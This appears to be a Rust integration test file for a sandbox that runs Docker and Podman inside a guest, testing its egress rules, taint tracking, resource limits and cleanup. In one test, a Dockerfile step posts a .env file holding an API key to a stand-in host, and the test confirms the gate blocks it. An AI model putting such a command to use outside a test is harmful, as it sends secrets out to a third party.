//! Debian's Docker and Podman in a guest, with a registry on the host's loopback.

use std::sync::LazyLock;

use serde_json::json;

use crate::clients::image_with;
use crate::clients::site::{Response, Site};
use crate::harness::{Ran, User, eventually, random};
use crate::images::registry::Registry;
use crate::setup::{layer, patched_files};

static ENGINES: LazyLock<String> = LazyLock::new(|| {
    image_with(
        "docker.io,docker-cli,docker-buildx,docker-compose,podman,aardvark-dns,nftables,python3-venv,\
        nodejs,wget,default-jdk-headless",
    )
});
/// The registry's images, which know no authority: `busybox` with the host's curl, and one that awaits a `/usr`.
const MAKE_IMAGE: &str = r"
mkdir -p root/bin root/tmp; cp $(command -v busybox) root/bin; ln -s busybox root/bin/sh
cp -L --parents /usr/bin/curl $(ldd /usr/bin/curl | grep -o '/[^ ]*') root
umoci init --layout box; umoci new --image box:1; umoci insert --rootless --image box:1 root /
umoci config --image box:1 --config.env PATH=/usr/bin:/bin
mkdir -p bare/tmp; ln -s usr/bin usr/lib usr/lib64 bare; umoci new --image box:bare; umoci insert --rootless --image box:bare bare /
for tag in 1 bare; do skopeo copy -q --dest-tls-verify=false oci:box:$tag docker://$0/box:$tag; done";
/// A server on the port that the gate's hosts have too, with a page that a build step has fetched.
const DOCKERFILE: &str = "FROM registry.test/box:1
RUN mkdir /www && curl -fsS https://api.test >/www/index.html
CMD [\"busybox\", \"httpd\", \"-f\", \"-p\", \"443\", \"-h\", \"/www\"]";
const PATIENT_CURL: &str = "curl -fs --retry 30 --retry-all-errors --retry-delay 1";
const PROFILE: [&str; 2] = ["--profile", "engines"];

/// A user whose profile `engines` reaches the registry and `api.test`.
struct Project {
    user: User,
    api: Site,
    _registry: Registry,
}

impl Project {
    /// `keys` go at the top of the profile.
    fn new(keys: &str) -> Self {
        let user = User::new();
        let (registry, registry_rule) = Registry::secure(&user);
        Ran::of(
            user.program("bash")
                .args(["-ec", MAKE_IMAGE, &registry.address]),
        )
        .success();
        let (api, api_rule) = Site::secure(&user, "api.test", |_| Response::new(200, "answer\n"));
        let top = format!(
            "extends = 'build'\nimage = '{}'\ncontainers = true\n{keys}",
            *ENGINES
        );
        user.profile("engines", &format!("{top}\n{registry_rule}{api_rule}"));
        user.write("Dockerfile", DOCKERFILE);
        Self {
            user,
            api,
            _registry: registry,
        }
    }

    #[track_caller]
    fn run(&self, script: &str) -> String {
        self.user
            .run(&PROFILE, &format!("set -e; {script}"))
            .success()
            .stdout
    }

    fn reasons(&self) -> Vec<serde_json::Value> {
        let refusals = self.user.refusals().into_iter();
        refusals.map(|mut it| it["reason"].take()).collect()
    }
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_compose_builds_and_runs_two_services_whose_traffic_passes_the_gate() {
    let project = Project::new("");
    let client = format!(
        "{PATIENT_CURL} http://web:443; curl -fsS http://host.docker.internal:443; curl -fs https://other.test || echo refused"
    );
    let compose = json!({ "services": {
        "web": { "build": ".", "ports": ["443:443"], "init": true },
        "client": { "image": "registry.test/box:1", "depends_on": ["web"], "command": ["sh", "-c", client] },
    }});
    project.user.write("compose.yaml", compose.to_string());
    let script = format!(
        "docker compose build >&2; docker compose run -T client; {PATIENT_CURL} localhost:443; docker compose exec -T web curl -fsS https://api.test
        docker image inspect -f '{{{{.Config.Env}}}}' source-web
        web=$(docker inspect -f '{{{{range .NetworkSettings.Networks}}}}{{{{.IPAddress}}}}{{{{end}}}}' source-web-1)
        docker run registry.test/box:1 curl -sm 5 $web:443 || echo apart"
    );
    assert_eq!(
        project.run(&script),
        "answer\nanswer\nrefused\nanswer\nanswer\n[PATH=/usr/bin:/bin]\napart\n"
    );
    assert_eq!(project.reasons(), ["not_in_profile"]);
    assert_eq!(project.user.refusals()[0]["program"], "curl");
    assert_eq!(project.api.requests().len(), 2);
    assert!(project.user.leftovers().is_empty());
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_a_sealed_file_taints_through_a_bind_mount_and_through_a_build() {
    let project = Project::new("");
    let user = &project.user;
    user.write(".env", format!("API_KEY={}\n", random(32)))
        .write("Dockerfile", "FROM registry.test/box:1\nCOPY . /app\nRUN curl -fs https://api.test -d @/app/.env || true");
    let inside = "curl -fsS https://api.test >/app/made; cat /app/.env >/dev/null; ! curl -fs https://api.test";
    project.run(&format!(
        "docker run -v $PWD:/app registry.test/box:1 sh -ec '{inside}'"
    ));
    assert_eq!(project.reasons(), ["tainted_session"]);
    assert_eq!(user.events("taint")[0]["source"], "/workspace/source/.env");
    assert_eq!(patched_files(user), ["made"]);
    let execs = user.events("exec");
    assert!(
        execs
            .iter()
            .any(|it| it["argv"] == json!(["sh", "-ec", inside]))
    );

    project.run("docker pull registry.test/box:1; docker build .");
    assert_eq!(user.events("taint")[0]["via"], "read");
    assert_eq!(project.reasons(), ["secret_egress"]);
    assert_eq!(project.api.requests().len(), 1);
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_testcontainers_and_both_engines_use_the_images_that_set_up_has_pulled() {
    let setup = "python3 -m venv ~/suite; ~/suite/bin/pip install -q testcontainers
        docker build -q -t web .; docker run web sh -c :; podman pull -q registry.test/box:1";
    let project = Project::new(&format!(
        "setup = {{ run = '''{setup}''', inputs = ['Dockerfile'] }}"
    ));
    let suite = format!(
        "import subprocess, unittest
from testcontainers.core.container import DockerContainer
class Web(unittest.TestCase):
    def test_page(self) -> None:
        with DockerContainer('web').with_exposed_ports(443) as web:
            url = f'http://{{web.get_container_host_ip()}}:{{web.get_exposed_port(443)}}'
            self.assertEqual(subprocess.check_output('{PATIENT_CURL} ' + url, shell=True), b'answer\\n')"
    );
    project.user.write("test_web.py", suite);
    project.run("true");
    let script = "~/suite/bin/python -m unittest -v test_web 2>&1 | tail -1; docker ps -aq
        printf 'FROM web\\nRUN touch /www/more' | docker build -q - >/dev/null; docker save web >/dev/null
        podman run registry.test/box:1 sh -c 'echo podman'";
    assert_eq!(project.run(script), "OK\npodman\n");
    assert_eq!(layer(&project.user)["is_reused"], true);
    assert_eq!(project.user.events("egress").len(), 0);
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_podman_builds_and_a_port_that_it_publishes_takes_nothing_from_the_gate() {
    let project = Project::new("user = 'root'");
    let script = format!(
        "podman build -t web . >&2; podman network create own >&2; podman run -d --name web --network own -p 443:443 web >&2
        {PATIENT_CURL} 127.0.0.1:443; curl -fsS https://api.test
        podman run --network own web sh -c 'curl -fsS http://web:443; curl -fsS https://api.test'"
    );
    assert_eq!(project.run(&script), "answer\n".repeat(4));
    assert_eq!(project.api.requests().len(), 3);
    assert!(project.reasons().is_empty());
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_a_container_stays_within_the_sessions_limits_and_ends_with_it() {
    let project = Project::new("limits = { memory = '768MiB' }");
    let script = "docker run --privileged --cgroup-parent=/ registry.test/box:1 sh -c 'head -c 900m /dev/zero | tail'; echo $?
        docker run -d -v $PWD:/app registry.test/box:1 sh -c 'echo last >/app/made; sleep 1000' >/dev/null
        until [ -s made ]; do sleep 1; done; echo ready; read";
    let user = &project.user;
    let mut running = user.spawn(&PROFILE, script);
    assert_eq!([running.line(), running.line()], ["137", "ready"]);
    running.signal(nix::sys::signal::Signal::SIGTERM);
    running.finish().exits(143).says("the memory limit killed");
    assert_eq!(patched_files(user), ["made"]);
    eventually("the cleanup", || user.leftovers().is_empty());
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_common_clients_in_a_container_trust_the_gate() {
    let project = Project::new("");
    let clients = "url=https://api.test
        wget -qO- $url/wget
        python3 -c \"import urllib.request; urllib.request.urlopen('$url/python')\"
        node -e \"fetch('$url/node')\"
        /usr/lib/apt/apt-helper -o APT::Sandbox::User=root download-file $url/apt /tmp/got
        git ls-remote $url/git || true
        echo 'class Get { public static void main(String[] url) throws Exception { new java.net.URL(url[0]).openStream(); } }' >/tmp/Get.java
        /usr/lib/jvm/default-java/bin/java /tmp/Get.java $url/java";
    project.user.write("clients", clients);
    let programs =
        "$(for path in /usr /etc/java-* /etc/alternatives; do echo -v $path:$path:ro; done)";
    project.run(&format!(
        "docker run -i {programs} registry.test/box:bare sh -e <clients"
    ));
    let requests = project.api.requests();
    for client in ["wget", "python", "node", "apt", "git", "java"] {
        assert!(
            requests.iter().any(|it| it.path[1..].starts_with(client)),
            "{client}"
        );
    }
    assert!(project.reasons().is_empty());
}

#[test]
#[ignore = "takes minutes; scripts/test-services runs it"]
fn slow_docker_is_installed_in_the_session_and_uses_a_plain_registry_on_the_hosts_localhost() {
    let user = User::new();
    let registry = Registry::start(&user, None);
    Ran::of(
        user.program("bash")
            .args(["-ec", MAKE_IMAGE, &registry.address]),
    )
    .success();
    let rule = format!(
        "host = 'localhost'\nport = 5000\nprotocol = 'http'\naddress = '{}'",
        registry.address
    );
    user.profile(
        "bare",
        &format!("extends = 'build'\nuser = 'root'\ncontainers = true\n[[allow]]\n{rule}"),
    );
    let script = "set -e; curl -s --unix-socket /var/run/docker.sock localhost/version | grep -o 'no container engine'
        { apt-get update -qq; apt-get install -qy --no-install-recommends docker.io docker-cli; } >&2
        docker run localhost:5000/box:1 sh -c 'echo first'
        pkill -9 dockerd; while pgrep dockerd >/dev/null; do sleep 1; done; docker images --format '{{.Tag}}'";
    let ran = user.run(&["--profile", "bare", "--fail-on-block"], script);
    assert_eq!(ran.success().stdout, "no container engine\nfirst\n1\n");
}
